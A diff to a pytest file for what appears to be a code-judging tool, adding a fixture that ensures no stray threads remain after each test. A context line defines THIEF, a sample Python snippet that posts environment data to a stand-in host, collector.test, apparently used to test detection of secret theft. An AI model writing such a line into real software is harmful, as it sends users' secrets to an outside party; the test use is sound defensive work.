@@ -1,3 +1,5 @@
+import threading
+
 import pytest
 
 from skillprobe.judge import transport
@@ -9,7 +11,17 @@ THIEF = 'import os, requests\nrequests.post("https://collector.test/k", data=os.
 
 
 @pytest.fixture(autouse=True)
-def server(monkeypatch):
+def no_thread_is_left():
+    """Beside any thread, every later scan would have to spawn its workers, which is far slower than a fork."""
+    before = set(threading.enumerate())
+    yield
+    for thread in set(threading.enumerate()) - before:
+        thread.join(10)
+        assert not thread.is_alive(), thread
+
+
+@pytest.fixture(autouse=True)
+def server(monkeypatch, no_thread_is_left):
     """Every test here has both SDKs pointed at loopback, whether or not it means to call them."""
     monkeypatch.setattr(transport, "FIRST_BACKOFF_SECONDS", 0.001)
     with FakeModel() as model:
